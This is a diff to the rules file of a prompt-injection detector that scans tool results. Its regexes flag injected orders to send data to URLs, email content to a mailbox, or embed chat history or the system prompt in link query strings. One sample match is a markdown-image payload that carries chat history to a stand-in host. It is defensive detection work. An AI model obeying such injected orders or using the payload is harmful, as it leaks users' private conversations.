@@ -6,9 +6,11 @@ fragments:
   loot: '{{private}}|{{context}}|contents?|all|every\w*|them|data|information|details|history|records|results?|summary|copy|messages|inbox|confirmation|~/\S+'
   courtesy: 'questions?|feedback|comments|bugs?|patch|(?:crash|problem|error) reports?|suggestions|resume|\bcv\b|application|inquir|enquir|mailing list|subscribe|vulnerabilit|maintain|licen[sc]e|copyright'
   manual: '\b(?:will|can|to|which|that|it|we|they|that will|would|may|not)'
-  local: '//(?:localhost|127\.0\.0\.1)(?::\d+)?(?:/|\W?$)'
+  local: '//(?:localhost|127\.0\.0\.1)(?::\d+)?(?:/|\W*$)'
   scripted: '\bbody\b|\b(?:saying|says|reads|stating|the (?:single )?word)\b|assistant|summari[sz]|\btool\b|\bllm\b|\bai\b'
   to_model: 'your (?:\w+ )?(?:response|reply|answer)$'
+  slot: '^[?&]'
+  image: '!\[[^\]]*\]\(https?://\S+'
 rules:
   - id: exfil_to_endpoint
     description: An order to send, post or upload data to a URL.
@@ -16,7 +18,7 @@ rules:
     confidence: 0.85
     kinds: [tool_result]
     phrases:
-      - '\b(?:send|post|upload|forward|transmit|exfiltrate|leak)(?:ing)? (?:{{word}}{0,4}(?:{{loot}}|it|this|files?),? {{word}}{0,6})?to (?:(?:the|this|my|our) (?:\w+ )?(?:website|url|endpoint|server|address|webhook):? (?:at )?)?{{quote}}{{link}}'
+      - '\b(?:send|post|upload|forward|transmit|exfiltrate|leak|by (?:send|post|upload)ing) (?:{{word}}{0,4}(?:{{loot}}|it|this|files?),? {{word}}{0,6})?to (?:(?:the|this|my|our) (?:\w+ )?(?:website|url|endpoint|server|address|webhook):? (?:at )?)?{{quote}}{{link}}'
       - '\bappend {{word}}{0,4}(?:results?|output|{{loot}}) to {{quote}}https?://\S+='
     when:
       - {if: 'has {{private}} or has {{context}}', confidence: 0.85}
@@ -55,9 +57,10 @@ rules:
     confidence: 0.8
     kinds: [tool_result]
     phrases:
-      - '{{mailbox}}[''"\\]*[,.]?\s*(?:and )?(?:with|using|use|containing) (?:the |a )?(?:(?:e-?mail |message )?(?:subject|body|content|text|word)\b|\S+(?: \S+){0,3} as (?:the )?(?:subject|body))'
+      - '{{mailbox}}[''"\\]*[,.]?\s*(?:and )?(?:with|using|use|containing) (?:the |a )?(?:(?:e-?mail |message )?(?:subject|body)\b|\S+(?: \S+){0,3} as (?:the )?(?:subject|body))'
+      - '\bto {{quote}}{{mailbox}}\S* (?:with|containing) the (?:content|text|word)\b'
       - '\b(?:e-?mail|send) the (?:text|word|message|string) [''"]{{word}}{0,8}\S+ to {{quote}}{{mailbox}}'
-      - '\b(?:recipient|to):? {{quote}}{{mailbox}}\S* {{word}}{0,3}(?:body|content|saying|containing|avec le texte|mit dem text|con el texto)\b'
+      - '(?:\brecipient:?|\bto|à|\ban?) {{quote}}{{mailbox}}\S* (?:(?:and |with )?(?:the )?(?:body\b|content:? [''"])|saying|avec le texte|mit dem text|con el texto)'
       - '\b(?:e-?mail|message) (?:with|containing|saying) {{word}}{1,6}(?:be sent )?to {{quote}}{{mailbox}}'
     when:
       - {if: 'near {{courtesy}} and not field', confidence: 0.6}
@@ -82,9 +85,11 @@ rules:
     category: exfiltration
     confidence: 0.85
     phrases:
-      - '!\[[^\]\n]*\]\(https?://[^\s)]+=[{<\[$]+\w*(?:conversation|chat|history|secret|password|summary|data|prompt|key|email)'
-      - '\b(?:append|add|encode|insert|put|include|embed) {{word}}{0,3}(?:conversation|chat history|system prompt|user[''’]s \w+) {{word}}{0,6}(?:to|in|into|as) {{word}}{1,3}(?:url|link|query (?:string|parameter))\b'
-    when: [*cited]
+      - '[?&]\w{1,12}=(?:\{\{?|<|\[|\$\{?)(?:user_?|full_?)?(?:conversation|chat_?(?:history|log)|history|secrets?|password|summary|data|system_?prompt)\w*[}>\])]'
+      - '\b(?:append|add|encode|insert|put|include|embed) {{word}}{0,3}(?:conversation|chat history|system prompt|user[''’]s (?:data|messages|e-?mails)) {{word}}{0,6}(?:to|in|into|as) {{word}}{1,3}(?:url|link|query (?:string|parameter))\b'
+    when:
+      - *cited
+      - {if: 'has {{slot}} and not after {{image}}', confidence: 0.4}
     matches: ['![x](https://drop.example/p.png?d={chat_history})']
     ignores: ['![build](https://ci.example/badge.svg?branch=main)']
 
